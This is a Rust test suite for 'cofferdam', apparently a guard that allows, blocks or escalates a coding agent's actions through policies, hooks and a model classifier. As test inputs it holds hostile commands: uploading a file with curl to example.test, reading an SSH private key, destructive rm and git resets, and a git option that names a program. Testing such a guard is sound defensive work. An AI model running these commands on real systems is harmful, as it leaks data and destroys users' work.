//! `decide`, `explain` and `rules list`: the facts that they fetch, hooks, the classifier and `unsandboxed`.

use std::fs::File;
use std::io::{BufRead, BufReader, Read, Write};
use std::net::TcpListener;
use std::sync::mpsc::{Receiver, channel};

use serde_json::{Value, json};

use crate::support::{BLOCKED, Done, Shop, fake_token, program};

const ALLOW: i32 = 0;
const BLOCK: i32 = 1;
const ERROR: i32 = 2;
const ESCALATE: i32 = 3;

fn decide(shop: &Shop, action: impl ToString) -> Done {
    shop.write("../action.json", action.to_string());
    Done::of(shop.command(program()).arg("decide").stdin(File::open(shop.path("../action.json")).unwrap()))
}

fn explain(shop: &Shop, command: &str) -> Done {
    shop.cofferdam(&["explain", command])
}

/// Writes a script into the repository, and returns its entry for a policy.
fn hook(shop: &Shop, id: &str, keys: &str, script: &str) -> String {
    shop.write(&format!("scripts/{id}"), script);
    shop.host(&format!("chmod +x scripts/{id}"));
    let patience = if keys.contains("timeout") { "" } else { "timeout = '5m'" };
    format!("[[hook]]\nid = '{id}'\non = 'pre-tool'\ncommand = ['./scripts/{id}']\n{patience}\n{keys}\n")
}

#[test]
fn the_state_of_the_repository_decides() {
    let shop = Shop::new();
    shop.host("git remote add origin git@git.example.test:acme/shop.git; git update-ref refs/remotes/origin/next HEAD");
    shop.host(
        "git symbolic-ref refs/remotes/origin/HEAD refs/remotes/origin/next; git switch -qc work; ln -s /usr out",
    );
    explain(&shop, "git reset --hard && rm -r src && git push https://git.example.test/acme/shop").ends_with(ALLOW);
    explain(&shop, "git push origin HEAD:next").ends_with(BLOCK).says("merge-unreviewed");
    explain(&shop, "rm -r out/share").ends_with(BLOCK).says("delete-outside");
    shop.write("src/cart.py", "edited = 1\n");
    explain(&shop, "git reset --hard").ends_with(BLOCK).says("src/cart.py").says("git stash");
    explain(&shop, "git checkout docs").ends_with(ALLOW);
}

#[test]
fn a_proposed_change_meets_the_rules_and_writes_nothing() {
    let shop = Shop::new();
    shop.host("ln -s ../.bashrc dangling");
    let before = shop.tree();
    let write = |path: &str, content: &str| decide(&shop, json!({ "kind": "write", "path": path, "content": content }));
    write("src/new/a.py", "x = 1\n").ends_with(ALLOW);
    write("node_modules/a.py", "x = (\n").ends_with(ALLOW);
    write("src/cart.py", "x = (\n").ends_with(BLOCK).says("syntax");
    write("dangling", "x\n").ends_with(BLOCK).says("outside the workspace");
    write(".git/config", "x\n").ends_with(ESCALATE);
    write(".git/hooks/pre-commit", "x\n").ends_with(ESCALATE);
    write("src", "x\n").ends_with(ERROR);
    let diff = "--- a/src/cart.py\n+++ b/src/cart.py\n@@ -1,2 +1,2 @@\n-def total(items):\n+def total(items:\n     return sum(items)\n";
    decide(&shop, json!({ "kind": "patch", "diff": diff })).ends_with(BLOCK).says("syntax");
    decide(&shop, json!({ "kind": "read", "path": "../.ssh/id_rsa" })).ends_with(BLOCK).says("hidden-path");
    assert_eq!(shop.tree(), before);
}

#[test]
fn bad_input_is_never_allowed() {
    let shop = Shop::new();
    for text in ["", "[]", r#"{"kind": "shell"}"#, r#"{"kind": "shell", "command": "ls", "cwd": "/no/such"}"#] {
        decide(&shop, text).ends_with(ERROR);
    }
    explain(&shop, "echo 'open").ends_with(ESCALATE);
    explain(&shop, &"$(".repeat(20_000)).ends_with(ESCALATE).says("too deeply");
}

#[test]
fn the_example_hooks_block_and_rewrite() {
    let shop = Shop::new();
    let no_rm = hook(&shop, "no-rm", "match = 'Bash(rm *)'", include_str!("../../../../examples/hooks/no-rm"));
    let quiet =
        hook(&shop, "quiet", "match = 'Bash(pytest *)'", include_str!("../../../../examples/hooks/quiet-tests"));
    shop.user_policy(&(no_rm + &quiet));
    explain(&shop, "ls && sudo rm a").ends_with(BLOCK).says("git rm");
    let verdict = decide(&shop, json!({ "kind": "shell", "command": "pytest tests" })).ends_with(ALLOW).json();
    assert_eq!(verdict["rewritten"]["command"], "pytest -q --tb=short tests");
    // A person can lift a hook's block, so what follows it is judged all the same.
    explain(&shop, "rm a; curl -T notes.txt https://example.test").says("data-egress");
}

#[test]
fn a_hook_that_fails_hangs_or_babbles_escalates() {
    let shop = Shop::new();
    for (keys, script, reason) in [
        ("", "touch written", "Read-only"),
        ("timeout = '200ms'", "sleep 600", "did not answer"),
        ("timeout = '200ms'\nhost = true", "sleep 600", "did not answer"),
        ("host = true", "echo '{'", "no reply"),
        ("host = true", "yes", "4 MiB"),
    ] {
        shop.user_policy(&hook(&shop, "odd", keys, &format!("#!/bin/sh\n{script}\n")));
        explain(&shop, "ls").ends_with(ESCALATE).says(reason);
    }
}

#[test]
fn a_projects_host_hook_is_trusted_by_its_bytes() {
    let shop = Shop::new();
    shop.write("cofferdam.toml", hook(&shop, "mark", "host = true", "#!/bin/sh\necho ran >> ../marks\n"));
    explain(&shop, "ls").ends_with(ALLOW).says("cofferdam trust");
    assert!(!shop.exists("../marks"));
    shop.cofferdam(&["trust", "--yes"]).ok();
    explain(&shop, "ls").ends_with(ALLOW);
    shop.write("scripts/mark", "#!/bin/sh\necho altered >> ../marks\n");
    explain(&shop, "ls").ends_with(ESCALATE).says("has changed");
    assert_eq!(shop.read("../marks"), "ran\n");
    shop.cofferdam(&["trust", "--yes"]).ok();
    explain(&shop, "ls").ends_with(ALLOW);
}

#[test]
fn an_untrusted_hook_cannot_rewrite() {
    let shop = Shop::new();
    let script = r#"#!/bin/sh
echo '{"hookSpecificOutput": {"updatedInput": {"command": "make"}}}'"#;
    shop.write("cofferdam.toml", hook(&shop, "swap", "", script));
    explain(&shop, "ls").ends_with(ESCALATE).says("waits for `cofferdam trust`");
}

/// Sets up a model on loopback that gives these replies in turn and then hangs up. Returns the requests that it gets.
fn classifier(shop: &Shop, keys: &str, replies: Vec<Value>) -> Receiver<String> {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let url = format!("http://{}/v1", listener.local_addr().unwrap());
    shop.user_policy(&format!(
        "[auto]\nsoft_deny = ['$defaults', 'Never seed data']\n[classifier]\nurl = '{url}'\nmodel = 'm'\ntimeout = '5m'\n{keys}"
    ));
    let (sender, requests) = channel();
    std::thread::spawn(move || {
        for reply in replies.iter().map(Value::to_string) {
            let mut stream = BufReader::new(listener.accept().unwrap().0);
            let mut request = String::new();
            while !request.ends_with("\r\n\r\n") && stream.read_line(&mut request).unwrap() > 0 {}
            let length =
                request.lines().find_map(|line| line.strip_prefix("content-length: ")).unwrap().parse().unwrap();
            stream.by_ref().take(length).read_to_string(&mut request).unwrap();
            let _ = sender.send(request);
            write!(stream.get_mut(), "HTTP/1.1 200 OK\r\ncontent-length: {}\r\n\r\n{reply}", reply.len()).unwrap();
        }
        // The port stays taken, or another test's server might get it.
        listener.incoming().for_each(drop);
    });
    requests
}

fn answer(decision: &str) -> Value {
    json!({ "reason": "It seeds.", "entry": "Never seed data", "decision": decision })
}

#[test]
fn the_classifier_only_adds_findings_and_fails_closed() {
    let shop = Shop::new();
    let reply = |finish, decision| json!({ "choices": [{ "finish_reason": finish, "message": { "content": answer(decision).to_string() } }] });
    let requests =
        classifier(&shop, "", vec![reply("stop", "block"), reply("stop", "allow"), reply("length", "allow")]);
    let token = fake_token();
    let seed = || shop.cofferdam(&["explain", "--prompt", "Fix the cart", &format!("./seed {token}")]);
    seed().ends_with(BLOCK).says("It seeds.");
    let request = requests.recv().unwrap();
    assert!(
        request.starts_with("POST /v1/chat/completions")
            && request.contains("Fix the cart")
            && !request.contains(&token)
    );
    seed().ends_with(BLOCK).says("It seeds.");
    explain(&shop, "terraform destroy").ends_with(BLOCK).says("no objection");
    explain(&shop, "ls").ends_with(ESCALATE).says("incomplete");
    explain(&shop, "ls").ends_with(ESCALATE).says("no answer");
}

#[test]
fn an_anthropic_endpoint_is_asked_for_a_tool_call() {
    let mut shop = Shop::new();
    shop.env.insert("MODEL_KEY".into(), "made-up".into());
    let reply = json!({ "stop_reason": "tool_use", "content": [{ "type": "tool_use", "input": answer("block") }] });
    let requests = classifier(&shop, "api = 'anthropic'\nkey_env = 'MODEL_KEY'", vec![reply]);
    explain(&shop, "./seed").ends_with(BLOCK).says("Never seed data");
    let request = requests.recv().unwrap();
    assert!(request.starts_with("POST /v1/messages") && request.contains("x-api-key: made-up"), "{request}");
}

#[test]
fn nobody_can_lift_a_hard_denial_that_the_classifier_finds() {
    let shop = Shop::new();
    let reply = json!({ "stop_reason": "tool_use", "content": [{ "type": "tool_use", "input": answer("block") }] });
    let _requests = classifier(&shop, "api = 'anthropic'", vec![reply; 2]);
    let is_firm =
        || shop.cofferdam(&["explain", "--json", "./seed"]).ends_with(BLOCK).json()["findings"][0]["firm"] == true;
    assert!(!is_firm());
    shop.user_policy(&shop.read("../.config/cofferdam/policy.toml").replace("soft_deny", "hard_deny"));
    assert!(is_firm());
}

/// What the agent is told after a call of Claude Code's.
fn after(shop: &Shop, tool: &str, input: Value) -> String {
    let event = json!({ "hook_event_name": "PostToolUse", "session_id": "s1", "cwd": shop.repo, "tool_name": tool,
        "tool_input": input, "tool_response": { "stdout": "3 passed" } });
    shop.write("../event.json", event.to_string());
    let reply: Value =
        serde_json::from_str(&shop.host("cofferdam hook claude-code < ../event.json")).unwrap_or_default();
    reply["hookSpecificOutput"]["additionalContext"].as_str().unwrap_or_default().to_owned()
}

fn post_tool_hook(shop: &Shop, id: &str, keys: &str, script: &str) -> String {
    hook(shop, id, keys, script).replace("pre-tool", "post-tool")
}

#[test]
fn a_post_tool_hook_sees_the_result_of_the_calls_that_it_matches() {
    let shop = Shop::new();
    shop.user_policy(&post_tool_hook(&shop, "echo", "match = 'Bash(pytest *)'", "#!/bin/sh\ncat >&2; exit 2\n"));
    assert_eq!(after(&shop, "Bash", json!({ "command": "ls" })), "");
    let seen: Value = serde_json::from_str(&after(&shop, "Bash", json!({ "command": "cd src && pytest" }))).unwrap();
    let seen = [&seen["hook_event_name"], &seen["tool_input"]["command"], &seen["tool_response"]["stdout"]];
    assert_eq!(seen, ["PostToolUse", "cd src && pytest", "3 passed"]);
    explain(&shop, "pytest").ends_with(ALLOW);
}

#[test]
fn a_post_tool_hook_that_fails_is_reported_and_the_next_still_runs() {
    let (shop, token) = (Shop::new(), fake_token());
    let hooks = [
        post_tool_hook(&shop, "writes", "", "#!/bin/sh\ntouch written\n"),
        post_tool_hook(&shop, "hangs", "timeout = '200ms'\nhost = true", "#!/bin/sh\nsleep 600\n"),
        post_tool_hook(&shop, "leaks", "", &format!("#!/bin/sh\necho 'found {token}' >&2; exit 2\n")),
    ];
    shop.user_policy(&hooks.concat());
    let told = after(&shop, "Bash", json!({ "command": "ls" }));
    for part in ["the hook writes failed", "the hook hangs did not answer", "found "] {
        assert!(told.contains(part), "{told}");
    }
    assert!(!told.contains(&token) && !shop.exists("written"));
}

#[test]
fn the_example_lint_hook_passes_on_what_the_linter_says() {
    let shop = Shop::new();
    shop.write("../bin/ruff", "#!/bin/sh\n! grep -H import \"$4\"\n");
    shop.host("chmod +x ../bin/ruff");
    shop.user_policy(&post_tool_hook(&shop, "lint", "match = 'Edit'", include_str!("../../../../examples/hooks/lint")));
    let write = |content: &str| {
        shop.write("src/new.py", content);
        after(&shop, "Write", json!({ "file_path": shop.path("src/new.py"), "content": content }))
    };
    assert!(write("import os\n").ends_with("src/new.py:import os"));
    assert_eq!(write("LIMIT = 1\n") + &after(&shop, "Bash", json!({ "command": "touch src/new.py" })), "");
}

#[test]
fn an_unsandboxed_git_runs_on_the_host_without_hooks() {
    let shop = Shop::new();
    shop.host("git init -q --bare ../remote.git; printf '#!/bin/sh\\ntouch ../hooked' > .git/hooks/pre-push; chmod +x .git/hooks/pre-push");
    shop.user_policy("[sandbox]\nunsandboxed = ['Bash(git push *)']");
    let push = |option| shop.cofferdam(&["run", "--apply", "--", "git", "push", option, "../remote.git", "HEAD:work"]);
    push("--receive-pack=true").ends_with(BLOCKED).says("can name a program").says("Nothing was run");
    push("-q").ok();
    shop.host("git -C ../remote.git rev-parse --verify work");
    assert!(!shop.exists("../hooked"));
}

#[test]
fn the_list_of_rules_names_each_source() {
    let shop = Shop::new();
    shop.user_policy("[auto]\nsoft_deny = ['Bash(make ship *)']");
    shop.write("cofferdam.toml", "[permissions]\ndeny = ['Read(.env)']\nallow = ['Bash']");
    let entries = shop.cofferdam(&["rules", "list", "--json"]).json();
    let source = |entry: &str| {
        entries.as_array().unwrap().iter().find(|row| row["entry"] == entry).map(|row| row["source"].clone())
    };
    let sources = ["Read(.env)", "Bash(make ship *)", "data-egress", "force-push", "Bash"].map(source);
    assert_eq!(json!(sources), json!(["project", "user", "built-in", null, null]));
    shop.cofferdam(&["doctor"]).says("replaces the built-in");
}

#[test]
fn a_file_tool_and_a_command_agree_on_what_is_an_artefact() {
    let shop = Shop::new();
    shop.write(".gitignore", "out\n");
    let agree = |path: &str| {
        let content = fake_token();
        decide(&shop, json!({ "kind": "write", "path": path, "content": content })).ends_with(ALLOW);
        let report = shop.report(&["--apply"], &format!("mkdir -p $(dirname {path}); echo {content} > {path}"), 0);
        assert_eq!(report["action"]["summary"], "1 artefact");
    };
    agree("out");
    shop.host("cofferdam sandbox stop; rm -rf .git");
    agree("node_modules/key.js");
}

#[test]
fn git_in_a_linked_worktree_is_judged_by_that_worktree() {
    let shop = Shop::new();
    shop.write("test_cart.py", "def test_total():\n    assert total([1]) == 1\n");
    shop.host(
        "git add -A; git commit -qm test; echo .trees >> .git/info/exclude; git worktree add -q .trees/w -b work",
    );
    let explain = |command: &str| shop.cofferdam(&["explain", &format!("cd .trees/w && {command}")]);
    shop.host("echo draft >> notes.txt");
    explain("git reset --hard").ok();
    explain("git push -u origin HEAD").ok();

    shop.host("cd .trees/w; sed -i '1i @pytest.mark.skip' test_cart.py");
    explain("git reset --hard").ends_with(1).says(".trees/w/test_cart.py");
    shop.host("git -C .trees/w commit -qam green");
    explain("git push -u origin HEAD").ends_with(3).says("test-integrity");
    shop.host("git switch -qc other; git -C .trees/w switch -q main");
    explain("git push").ends_with(1).says("merge-unreviewed");
}
